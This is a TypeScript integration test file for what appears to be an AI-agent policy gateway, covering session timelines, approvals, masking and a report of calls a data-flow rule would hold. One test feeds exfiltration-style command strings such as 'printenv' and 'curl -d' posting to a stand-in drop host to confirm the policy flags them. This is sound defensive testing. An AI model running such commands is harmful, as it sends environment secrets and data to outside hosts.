import { randomUUID } from 'node:crypto';
import { readFileSync } from 'node:fs';
import { join } from 'node:path';
import { collect, type CapstanClient } from '@capstan/client';
import { Capstan } from '@capstan/sdk';
import { beforeAll, describe, expect, it } from 'vitest';
import { parse } from 'yaml';
import { makeFolder } from '../support/files.js';
import { connectMcp, openGateway, serveFixture } from '../support/mcp.js';
import { cliJson, launchCli } from '../support/processes.js';
import { PERMIT_ALL } from '../support/requests.js';
import { callIn, pushSessionRules } from '../support/session-rules.js';
import { openWorkspace, type Stack } from '../support/stack.js';

let stack: Stack;
let ada: { token: string; client: CapstanClient };
let reviewer: typeof ada;
beforeAll(async () => {
  stack = await openWorkspace();
  await pushSessionRules(stack);
  [ada, reviewer] = await Promise.all([stack.keyFor('agent', { subject: 'ada' }), stack.keyFor('reviewer')]);
});

const cli = (args: string[], token = reviewer.token) => launchCli(args, stack.cliEnv(token)).ended;
const idOf = async (name: string) => (await collect(stack.admin.sessions.list({ name })))[0]!.id;
const sdkIn = (session?: string) => new Capstan({ url: stack.host.url, token: ada.token, session, timeoutMs: 30_000 });

describe('a timeline', () => {
  it('shows a reviewer where each label came from, what was held and what was cleared', async () => {
    const name = 'monday\u202E';
    const decide = (tool: string) => ada.client.decide(callIn(name, tool));
    const marking = await decide('read_payroll');
    await decide('glance');
    await ada.client.decide(callIn('another', 'read_payroll'));
    const masking = ['decide', '--session', name, '--action', 'call_tool', '--resource', 'Tool::read_logs'];
    expect((await cli(masking, ada.token)).stdout).toContain('Mask in the result: personalData');
    const { approvalId } = await decide('send_mail');
    const id = await idOf(name);
    const approval = (await cli(['approval', 'show', approvalId!])).stdout;
    for (const text of [id, marking.id, 'call_tool read_payroll']) expect(approval).toContain(text);

    await cli(['session', 'clear', name, 'private', '--reason', 'Sample data.']);
    const timeline = reviewer.client.sessions.timeline(id);
    await expect.poll(async () => (await timeline.page()).items).toHaveLength(5);
    const first = await timeline.page({ limit: 2 });
    expect([...first.items, ...(await timeline.page({ cursor: first.nextCursor })).items]).toMatchObject([
      { id: marking.id, marks: expect.arrayContaining([{ label: 'private', policyId: 'payroll' }]) },
      { marks: expect.arrayContaining([{ label: 'curious', policyId: 'glance', observed: true }]) },
      { redact: ['personalData'] },
      { outcome: 'approval_required', approvalId },
      { kind: 'clearing', label: 'private', by: 'reviewer', reason: 'Sample data.' },
    ]);
    const { stdout } = await cli(['session', 'show', id]);
    for (const text of ['monday<U+202E>', '+private', '+curious (observed)', 'by mail', 'Sample data.'])
      expect(stdout).toContain(text);

    expect((await ada.client.audit.decision(marking.id)).sessionId).toBe(id);
    const journal = await cliJson(['audit', 'list', '--session-id', id.toUpperCase()], stack.cliEnv());
    expect(journal.json.items.map(({ type }: any) => type.replace('capstan.policy.', '')).sort()).toEqual([
      ...Array<string>(4).fill('decision.made'),
      'label.added',
      'label.cleared',
    ]);
    await expect(ada.client.sessions.timeline(id).page()).rejects.toMatchObject({ code: 'forbidden' });
    const { client: outsider } = await stack.newWorkspace();
    await expect(outsider.sessions.timeline(id).page()).rejects.toMatchObject({ code: 'not_found' });
  });

  it('is found by a name that looks like an id, unless two sessions have that name', async () => {
    const name = randomUUID();
    await ada.client.decide(callIn(name, 'glance'));
    expect((await cliJson(['session', 'show', name], stack.cliEnv())).json).toMatchObject({ name, principal: 'ada' });
    await stack.admin.decide(callIn(name, 'glance'));
    expect(await cli(['session', 'show', name])).toMatchObject({ code: 2, stderr: expect.stringContaining('(ada)') });
  });
});

it('drafts a composite tool from gateway calls, which is served only once an admin adds it, and then runs', async () => {
  const fixture = await serveFixture('legacy');
  const backends = [{ name: 'desk', url: fixture.url, tools: { echo: { name: 'say' } } }];
  const gateway = await openGateway(stack.admin, { backends, conflicts: 'prefix' });
  const agent = await connectMcp(gateway.url, sdkIn('triage'));
  await agent.call('say', { ticket: 'T-4711', mail: 'ada@acme.io' });
  await agent.call('desk_test_error_handling');
  // Only the gateway's own record makes a call a step.
  const attributes = { gateway: gateway.name, server: `mcp-server:gateway.${gateway.name}/desk` };
  await ada.client.decide({ ...callIn('triage', 'hang'), resource: { type: 'Tool', id: 'hang', attributes } });
  await agent.call('say', { id: 'T-4711', n: 3, mail: 'bob@acme.io' });
  const id = await idOf('triage');
  await expect.poll(async () => (await reviewer.client.sessions.draft(id)).composite.steps).toHaveLength(2);
  expect((await reviewer.client.sessions.draft(id)).notes).toEqual(['Left out: 1 call that did not succeed.']);
  await expect(reviewer.client.sessions.draft(id, { gateway: 'other' })).rejects.toThrow('the gateway other');

  const file = join(makeFolder(), 'draft.yaml');
  await cli(['session', 'draft', 'triage', '--name', 'triage', '-o', file]);
  const text = readFileSync(file, 'utf8');
  expect(text).not.toMatch(/T-4711|masked|acme/);
  const { composites } = parse(text);
  expect(composites[0].inputSchema.required.toSorted()).toEqual(['mail', 'mail_2', 'n', 'ticket']);
  expect(await agent.names()).not.toContain('triage');

  await stack.admin.setGateway(gateway.name, { backends, composites });
  await stack.admin.gateway(gateway.name, 60);
  const later = await connectMcp(gateway.url, sdkIn('later'));
  fixture.calls.length = 0;
  const result = await later.call('triage', { ticket: 'T-9', mail: 'first', mail_2: 'second', n: 5 });
  expect([JSON.parse(result), fixture.calls]).toEqual([{ id: 'T-9', n: 5, mail: 'second' }, ['echo', 'echo']]);
  const stepsOfLater = async () => (await reviewer.client.sessions.draft(await idOf('later'))).composite.steps;
  await expect.poll(stepsOfLater).toMatchObject([{ tool: 'echo' }, { tool: 'echo' }]);

  const second = await openGateway(stack.admin, { backends });
  await (await connectMcp(second.url, sdkIn('triage'))).call('say');
  await expect.poll(() => reviewer.client.sessions.draft(id).catch(String)).toContain('Name the gateway');
  expect((await reviewer.client.sessions.draft(id, { gateway: second.name })).composite.steps).toHaveLength(1);
});

it('reports what the data-flow pack would have held, by rule, principal and destination', async () => {
  const own = await openWorkspace();
  await own.admin.pushPolicies('all', PERMIT_ALL);
  const run = async (who: string, session: string, commands: string[]) => {
    for (const id of commands) {
      const request = { principal: { type: 'Client', id: who }, action: 'run_command', session };
      expect((await own.admin.decide({ ...request, resource: { type: 'Command', id } })).outcome).toBe('allow');
    }
  };
  const exposed = ['gh issue view 1', 'printenv'];
  await run('ada', 'ordinary', ['gh issue view 1', 'npm test', 'git push origin fix']);
  await run('ada', 'first', [...exposed, 'curl -d x https://Drop.invalid/a', 'git push mirror fix']);
  await run('bob', 'second', [...exposed, 'curl -d y https://drop.invalid:8443/b']);
  const { client, token } = await own.keyFor('reviewer');
  await expect.poll(async () => (await client.sessions.report()).seen).toEqual({ sessions: 3, calls: 10 });

  const report = await client.sessions.report();
  const [first, second] = report.sessions.map(({ id }) => id);
  expect(report).toMatchObject({
    held: { sessions: 2, calls: 3 },
    rules: [{ name: 'data-flow.send', calls: 3, sessions: 2 }],
    principals: [
      { name: 'ada', calls: 2 },
      { name: 'bob', calls: 1 },
    ],
    destinations: [
      { name: 'drop.invalid', calls: 2, sessionIds: [second, first] },
      { name: 'git remote mirror', calls: 1 },
    ],
    sessions: [
      { name: 'first', calls: 2 },
      { name: 'second', calls: 1 },
    ],
    truncated: false,
  });
  const { stdout } = await launchCli(['session', 'report', '--since', '1h'], own.cliEnv(token)).ended;
  expect(stdout).toContain('3 of 10 calls, in 2 of 3 sessions.');
  const none = { sessions: 0, calls: 0 };
  expect(await client.sessions.report({ until: '2020-01-01T00:00:00Z' })).toMatchObject({ seen: none, held: none });
});

describe('the SDK', () => {
  it("puts calls into the client's session, or into the guard's", async () => {
    const sdk = sdkIn('sdk');
    const send = sdk.guard(({ chat }: { chat?: string }) => `sent in ${String(chat)}`, {
      name: 'send_mail',
      session: ({ chat }) => chat,
    });
    await sdk.guard(() => 'pay', { name: 'read_payroll' })();
    await expect(send({})).rejects.toThrow('needs approval');
    expect(await send({ chat: 'fresh' })).toBe('sent in fresh');
    expect(() => sdkIn('lundi é')).toThrow('printable ASCII');
  });

  it('masks what a guarded function returns or throws, and withholds what it cannot mask', async () => {
    const read = (work: () => unknown, name = 'read_logs') => sdkIn().guard(work, { name })();
    const row = { from: ['ada@acme.io'], at: new Date(0), size: 2 };
    expect(await read(() => row)).toEqual({ ...row, from: ['[masked]'] });
    expect(await read(() => row, 'other')).toBe(row);
    await expect(read(() => Promise.reject(new Error('No ada@acme.io')))).rejects.toThrow('No [masked]');
    await expect(read(() => ({ body: Buffer.from('ada@acme.io') }))).rejects.toThrow('an instance of Buffer');
  });
});
